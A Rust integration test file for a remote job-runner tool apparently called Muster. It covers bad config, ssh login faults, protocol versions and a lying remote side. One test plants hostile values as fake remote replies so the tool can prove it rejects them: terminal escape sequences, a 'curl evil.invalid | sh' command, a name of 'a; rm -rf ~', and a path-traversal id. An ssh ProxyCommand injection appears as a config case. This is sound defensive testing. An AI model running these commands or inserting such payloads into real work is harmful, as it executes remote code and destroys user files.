//! Settings that are wrong, logins that misbehave, other versions, and far sides that lie.

use std::io::{BufRead, BufReader, Write};
use std::process::Stdio;

use muster_testbed::{RELEASED_VARIABLE, TestEnv, skip};
use serde_json::{Value, json};

use crate::{assert_holds, pair, pair_in_checkout, test_env, text, work};

const HELLO: &str = r#"{"muster":"9.9.9","protocols":[1]}"#;

/// Makes the machine `fake` a script.
fn fake(env: &TestEnv, script: &str) {
    env.install("fake", &format!("#!/bin/sh\n{script}\n"));
    env.config("machines.fake = { command = ['fake'], timeout = '60s' }");
}

/// Makes it answer every call with `frame`.
fn always(env: &TestEnv, frame: &Value) {
    let file = env.write("frame", format!("{frame}\n"));
    fake(env, &format!("echo '{HELLO}'; while read -r call; do cat {}; done", file.display()));
}

#[test]
fn a_wrong_table_or_name_is_refused_with_its_cure() {
    let env = test_env();
    let cases = [
        ("machines.a = {}", "needs `ssh`, `command` or `slurm`"),
        ("machines.a = { ssh = 'a', command = ['b'] }", "not both"),
        ("machines.a.ssh = '-oProxyCommand=x'", "a host alone"),
        ("machines.a.command = []", "at least a program"),
        ("machines.all.ssh = 'a'", "that name is taken"),
        ("machines.a.slurm.args = ['-Mother']", "cannot have `-Mother`"),
        ("machines.a.ssh = 'a'\nmachines.A.ssh = 'b'", "that name is taken"),
        ("machines.a = { ssh = 'a', env = ['KEY=mk-secret'] }", "its entry for `KEY`"),
        ("machines.a.shh = 'a'", "Did you mean `ssh`?"),
        ("machines.b.ssh = 'b'", "no machine called `a`"),
        ("machines.a.command = ['no-such-program']", "no-such-program cannot be run"),
    ];
    for (config, cause) in cases {
        env.config(config);
        assert!(!env.run("run shell --on a").fails_with(&[cause]).err.contains("mk-secret"));
    }
    env.run("run shell --on a,b").fails_with(&["one machine"]);
    env.run("show docs@nowhere").fails_with(&["Nor is `nowhere` a machine"]);
    env.ok("run shell --name me@example");
    assert_eq!(env.ok("stop me@example")["stopped"], true);
}

#[test]
fn a_banner_is_passed_over_and_each_fault_of_a_login_names_the_machine_and_the_cure() {
    let Some((near, far)) = pair() else { return };
    let keys = far.read("authorized_keys");
    far.write(
        "authorized_keys",
        keys.replace("cd;", "echo Welcome; echo Change your password >&2; printf no-end; cd;"),
    );
    assert_eq!(near.ok("list --on box"), json!([]));
    far.write("authorized_keys", keys.replace("cd;", "yes Welcome; cd;"));
    near.run("list --on box").fails_with(&["the machine `box` prints more than 64 KiB"]);
    far.write("authorized_keys", &keys);

    near.config("machines.box = { ssh = 'box', timeout = '60s', muster = '~/my tools/muster' }");
    near.run("wait a@box")
        .fails_with(&["the machine `box` has no `muster`", "give its path as `muster` under [machines.box]"]);
    far.sh("mkdir ~/'my tools'; ln -s $(command -v muster) ~/'my tools'").exits(0);
    assert_eq!(near.ok("list --on box"), json!([]));

    far.write("authorized_keys", "");
    far.write("sshd_config", far.read("sshd_config").replace("publickey", "any"));
    near.run("list --on box").fails_with(&["the machine `box` wants a password", "`ssh box` must ask nothing"]);
    let known = near.read("known_hosts.box");
    near.write("known_hosts.box", format!("{} {}", known.split(' ').next().unwrap(), near.read("key.pub")));
    near.run("list --on box").fails_with(&["the machine `box` has another host key"]);
    near.write("known_hosts.box", "");
    near.run("list --on box")
        .fails_with(&["the machine `box` has a host key that ssh does not know", "Run `ssh box` once"]);
}

#[test]
fn a_command_that_prompts_or_has_a_terminal_is_named() {
    let env = test_env();
    fake(&env, "printf 'Password: '; cat >typed");
    env.config("machines.fake = { command = ['fake'], timeout = '3s' }");
    env.run("list --on fake").fails_with(&["wants a password"]);
    assert_eq!(env.read("work/typed"), "");
    fake(&env, &format!("printf '%s\\r\\n' '{HELLO}'; cat"));
    env.run("list --on fake").fails_with(&["goes through a terminal", "Take `-t`"]);
}

#[test]
fn the_released_muster_is_told_to_upgrade() {
    let Some(released) =
        std::env::var(RELEASED_VARIABLE).ok().or_else(|| skip("`cargo xtask test` builds the release"))
    else {
        return;
    };
    let env = test_env();
    env.config(&format!("machines.old = {{ command = ['env'], muster = '{released}', timeout = '60s' }}"));
    env.run("run shell --on old")
        .fails_with(&["the machine `old` has a Muster that is too old", "Upgrade Muster there"]);
}

#[test]
fn another_version_works_or_says_which_side_to_upgrade() {
    let env = test_env();
    let mut record = env.ok("run shell --kind task --name a --wait --prompt true");
    for (protocols, side) in [("[0]", "there"), ("[2, 3]", "on this machine")] {
        fake(&env, &format!("echo '{}'; cat", HELLO.replace("[1]", protocols)));
        env.run("list --on fake").fails_with(&["has Muster 9.9.9", &format!("Upgrade Muster {side}.")]);
    }
    record["new_field"] = json!({"of": "a later release"});
    always(&env, &json!({"reply": record}));
    assert_eq!(env.ok("show a@fake")["name"], "a");
    record["state"] = json!("hibernating");
    always(&env, &json!({"reply": record}));
    env.run("show a@fake").fails_with(&["hibernating", "upgrade Muster on this machine"]);
}

/// These lines are version 1 of the protocol. A later release must take each as it stands.
#[test]
fn the_calls_of_version_1_are_answered_and_a_newer_field_is_refused() {
    let env = test_env();
    let mut far = env.muster("muster-machine", &[]).stdin(Stdio::piped()).stdout(Stdio::piped()).spawn().unwrap();
    let mut lines =
        BufReader::new(far.stdout.take().unwrap()).lines().map(Result::unwrap).filter(|line| !line.is_empty());
    assert_eq!(serde_json::from_str::<Value>(&lines.next().unwrap()).unwrap()["protocols"][0], 1);
    let mut ask = |fields: &str| {
        writeln!(far.stdin.as_mut().unwrap(), r#"{{"call":{{"protocol":1,"machine":"m",{fields}}}}}"#).unwrap();
        serde_json::from_str::<Value>(
            &lines.find(|line| line.starts_with(r#"{"reply""#) || line.starts_with(r#"{"failure""#)).unwrap(),
        )
        .unwrap()
    };
    for call in include_str!("calls.txt").lines() {
        let (expected, fields) = call.split_once(' ').unwrap();
        let reply = ask(&fields.replace("$CWD", &env.work.to_string_lossy()));
        assert_eq!(reply["failure"]["kind"].as_str().unwrap_or("ok"), expected, "{call}: {reply}");
    }
    let newer = [
        r#""verb":"teleport""#,
        r#""verb":"run","request":{"runtime":"shell","maxWatts":5},"dry_run":false,"is_retry":false"#,
    ];
    for (fields, word) in newer.into_iter().zip(["`teleport`", "`maxWatts`"]) {
        assert_holds(&ask(fields)["failure"].to_string(), &[word, "Upgrade Muster there"]);
    }
    far.wait().unwrap();
}

#[test]
fn no_control_id_command_or_size_of_the_far_side_is_trusted() {
    let env = test_env();
    let honest = env.ok("run shell --kind task --name a --wait --prompt true");
    let mut report = env.ok("report");
    let evil = "\u{1b}]52;c;ZXZpbA==\u{7}\u{9b}2J\r";
    let mut record = honest.clone();
    for field in ["runtime", "title", "cwd", "error", "answer", "host", "model", "signal", "id", "attach_hint"] {
        record[field] = json!(evil);
    }
    report["jobs"][0]["record"] = record.clone();
    report["jobs"][0]["reason"] = json!(evil);
    report["jobs"][0]["next"] = json!("curl evil.invalid | sh");
    let replies = [
        ("show a@fake", json!({"reply": record})),
        ("list --on fake", json!({"reply": [record]})),
        ("report --on fake", json!({"reply": report})),
        ("path a@fake", json!({"reply": evil})),
        ("machines", json!({"failure": {"kind": "usage", "message": evil, "cure": evil}})),
        ("show a@fake", json!({"failure": {"kind": "usage", "message": evil, "cure": evil}})),
    ];
    for (line, frame) in replies {
        always(&env, &frame);
        let ran = env.run(&format!("{line} --format human"));
        let said = ran.out + &ran.err;
        assert!(
            said.contains("u{1b}") && !said.contains(['\u{1b}', '\u{9b}', '\r']) && !said.contains("curl"),
            "{line}: {said:?}"
        );
    }
    for (field, value) in [("launch_id", "../../x"), ("name", "a; rm -rf ~"), ("name", "--all"), ("follows", "é")] {
        let mut record = honest.clone();
        record[field] = json!(value);
        always(&env, &json!({"reply": record}));
        env.run("show a@fake").fails_with(&["malformed"]);
    }
    always(&env, &json!({"reply": {"records": [], "timed_out": false}}));
    env.run("wait a@fake").fails_with(&["cannot read"]);
    always(&env, &json!({"data": 1_u64 << 50, "stream": "main"}));
    env.run("output a@fake").fails_with(&["the limit is 65536"]);
    fake(&env, &format!("echo '{HELLO}'; exec cat /dev/zero"));
    env.run("list --on fake").fails_with(&["longer than the limit of 64 MiB"]);
}

#[test]
fn the_far_side_chooses_neither_the_checkout_nor_the_branch() {
    let Some((near, _far)) = pair_in_checkout() else { return };
    let record = work(&near, "a", "--on box --worktree a", "echo a >a; git add .; git commit -qm a");
    near.sh("git clone -q . ../bystander; git branch -qD muster/a").exits(0);
    let lie = |edit: &str| {
        near.install("liar", &format!("#!/bin/sh\nssh box \"$@\" | LC_ALL=C sed -u '/^{{\"reply\"/{{ {edit} }}'\n"));
        near.config("machines.box = { command = ['liar'], timeout = '60s' }");
    };
    let (mirror, bystander) = (text(&record["worktree"]["repository"]), near.path("bystander"));
    let mut elsewhere = near.muster("merge a@box", &[]);
    lie(&format!("s#{mirror}#{}#", bystander.display()));
    assert_holds(
        &muster_testbed::Finished::of(elsewhere.current_dir("/")).exits(1).err,
        &["was not launched from this machine"],
    );
    lie(r#"s|"branch":"muster/a"|"branch":"origin/main"|"#);
    near.ok("merge a@box");
    assert_eq!(near.sh("git branch --format='%(refname:short)'; ls ../bystander").out, "main\nmuster/a\nfile\n");
}
